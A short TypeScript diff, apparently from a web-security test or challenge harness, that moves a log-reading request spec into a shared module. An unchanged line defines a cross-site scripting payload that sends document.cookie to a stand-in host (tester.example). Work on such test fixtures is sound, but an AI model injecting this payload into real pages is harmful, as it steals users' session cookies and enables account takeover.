@@ -1,3 +1,4 @@
+import { readLog } from '../common-steps';
 import type { RequestSpec, Service } from '../service-types';
 import moderator from './moderator.js?raw';
 
@@ -14,7 +15,6 @@ export function postReview(review: {
 }
 
 export const callModerator: RequestSpec = { method: 'POST', url: '/report' };
-export const readLog: RequestSpec = { url: 'https://tester.example/log' };
 export const SEND_COOKIE = "fetch('https://tester.example/?'+document.cookie)";
 
 export const service: Service = {
